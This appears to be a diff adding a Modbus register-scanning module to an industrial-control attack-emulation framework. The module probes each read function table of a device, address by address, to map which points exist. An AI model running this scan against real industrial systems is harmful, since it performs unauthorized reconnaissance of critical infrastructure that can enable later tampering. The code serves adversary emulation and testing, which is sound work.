@@ -1,0 +1,41 @@
+"""Map a Modbus device's points."""
+
+import asyncio
+import struct
+from contextlib import suppress
+
+from attacks.effects import answered
+from attacks.interface import Attack, Device, Effect, Foothold, Observations, Rate
+
+_READ_FUNCTIONS = (1, 2, 3, 4)
+_FUNCTION_AT, _EXCEPTION = 7, 0x80
+
+
+class RegisterScan(Attack):
+    """Read one address after another in each table, and note which exist."""
+
+    label = "probe"
+    technique = "T0861"
+
+    rate: Rate = 10
+
+    @staticmethod
+    def can_target(device: Device) -> bool:
+        return device.protocol == "modbus"
+
+    async def run(self, foothold: Foothold) -> None:
+        foothold.notes["points_found"] = 0
+        await asyncio.gather(*(self._scan(foothold, victim) for victim in foothold.victims))
+
+    async def _scan(self, foothold: Foothold, victim: Device) -> None:
+        with suppress(OSError):
+            async with foothold.connect(victim, foothold.port(victim)) as stream:
+                async for count in foothold.ticks(self.rate / len(foothold.victims)):
+                    address, table = divmod(count % 65536, len(_READ_FUNCTIONS))
+                    request = (count % 65536, 0, 6, 1, _READ_FUNCTIONS[table], address, 1)
+                    stream.write(struct.pack(">HHHBBHH", *request))
+                    reply = await stream.read()
+                    foothold.notes["points_found"] += not reply[_FUNCTION_AT] & _EXCEPTION
+
+    def effect(self, seen: Observations) -> Effect:
+        return answered(seen)
